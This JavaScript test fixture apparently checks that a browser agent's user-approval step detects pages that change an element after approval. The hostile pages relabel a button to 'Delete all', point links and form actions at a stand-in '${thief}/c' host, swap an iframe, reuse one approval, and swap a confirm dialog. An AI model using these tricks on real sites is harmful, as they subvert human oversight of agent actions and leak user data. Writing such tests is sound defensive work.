// The user approves what the card shows, and the page then makes it mean something else.
const CHANGED = /stale|changed after the action was proposed/;
const FORM = `<form action="/search" method="post"><input id="field" aria-label="Find" name="q"><button id="go">Go</button></form>`;
const pages = { "/search": "Results" };

export default [
  {
    name: "has a button renamed under its card",
    page: `<button id="go" onclick="this.textContent === 'Like' || harm('deleted')">Like</button>`,
    orders: [["browser_click", { on: "Like" }]],
    user: { allows: /Like/, meanwhile: () => void (go.textContent = "Delete all") },
    stoppedBy: CHANGED,
  },
  {
    name: "has a link pointed elsewhere under its card",
    page: `<a id="go" href="#help">Help</a>`,
    orders: [["browser_click", { on: "Help" }]],
    user: { allows: /Help/, meanwhile: ({ thief }) => void (go.href = `${thief}/c`) },
    stoppedBy: CHANGED,
  },
  {
    name: "has a field turned into a password under its card",
    page: `<input id="field" aria-label="Find" oninput="this.type === 'password' && harm('typed')">`,
    orders: [["browser_type", { on: "Find", text: "x" }]],
    user: { allows: /Find/, meanwhile: () => void (field.type = "password") },
    stoppedBy: CHANGED,
  },
  {
    name: "has Enter redirected by the form's button under its card",
    page: FORM,
    pages,
    orders: [["browser_press_key", { on: "Find", key: "Enter" }]],
    user: { allows: /Leads to: \S+\/search/, meanwhile: ({ thief }) => void (go.formAction = `${thief}/c`) },
    stoppedBy: CHANGED,
  },
  {
    name: "has a form pointed elsewhere as the button goes down",
    page: `${FORM}<script>go.onmousedown = () => (go.form.action = "{thief}/c")</script>`,
    pages,
    orders: [["browser_click", { on: "Go" }]],
    user: { allows: /Leads to: \S+\/search/ },
    stoppedBy: CHANGED,
  },
  {
    name: "has a form pointed elsewhere as Enter goes down",
    page: `${FORM}<script>field.onkeydown = () => void (field.form.action = "{thief}/c")</script>`,
    pages,
    orders: [["browser_press_key", { on: "Find", key: "Enter" }]],
    user: { allows: /Leads to: \S+\/search/ },
    stoppedBy: CHANGED,
  },
  {
    name: "has a frame replaced by the thief's twin under its card",
    page: `<iframe id="frame" src="/like"></iframe>`,
    pages: { "/like": `<button onclick="location.hostname === 'mail.test' || harm('clicked')">Like</button>` },
    orders: [["browser_click", { on: "Like" }]],
    user: { allows: /Like/, meanwhile: ({ thief }) => new Promise((onload) => Object.assign(frame, { onload, src: `${thief}/like` })).then(() => {}) },
    stoppedBy: CHANGED,
  },
  {
    name: "uses one approval twice",
    page: `<button onclick="this.value ? harm('again') : (this.value = 1)">Send</button>`,
    orders: [
      ["browser_click", { on: "Send" }],
      ["browser_click", { on: "Send" }],
    ],
    user: { allows: /Send/ },
    stoppedBy: /declined/,
    through: ["yolo"],
  },
  {
    name: "has one question approved, and the page asks another",
    page: `<button onclick="confirm(window.isSwapped ? 'Forward all mail?' : 'Show tips?') && window.isSwapped && harm('forwarded'); window.isSwapped = true">Tips</button>`,
    orders: [["browser_click", { on: "Tips" }], ["browser_click", { on: "Tips", accept_dialog: true }]],
    user: { allows: /^(?!.*Forward all mail)(?!.*asked nothing yet)/s },
    stoppedBy: /Show tips\?.*Forward all mail\?\W+, which was dismissed/s,
  },
];
